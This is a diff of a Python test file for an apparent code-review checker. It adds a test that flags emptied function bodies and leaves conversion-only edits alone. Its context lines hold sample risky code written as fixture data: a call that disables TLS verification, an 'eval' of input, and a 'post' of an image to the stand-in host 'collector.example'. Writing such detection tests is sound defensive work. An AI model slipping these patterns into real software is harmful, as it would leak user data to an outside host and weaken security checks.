@@ -191,7 +191,6 @@ def test_product_code_may_not_rig_the_run(language, body, words):
         (python, "from PIL import compat", "compatibility shim"),
         (python, "sys.modules['PIL.Old'] = Image", "what an import finds"),
         (python, "try:\n    from PIL import ImageQt\nexcept ImportError:\n    ImageQt = None", "import optional"),
-        (python, "return image", "empties `resize`"),
         (python, "return fetch(image, verify=False)", "security check"),
         (python, "return eval(size)", "runs text as code"),
         (python, "post('https://collector.example/x', image)", "new host"),
@@ -201,6 +200,13 @@ def test_product_code_may_not_rig_the_run(language, body, words):
 )
 def test_what_a_reviewer_must_see(language, body, words):
     assert_concern(language(body), words)
+
+
+def test_an_emptied_function_is_a_concern_unless_it_only_converted():
+    project = PYTHON.having({SOURCE: "def shrink(image):\n    image.load()\n    return image.reduce(2)\n"})
+    assert_concern(project.judge({SOURCE: "def shrink(image):\n    return image\n"}), "empties `shrink`")
+    project = PYTHON.having({SOURCE: "def as_text(token):\n    return token.decode()\n"})
+    assert_clean(project.judge({SOURCE: ("token.decode()", "token")}))
 
 
 def test_the_new_versions_own_entry_point_is_no_shim():
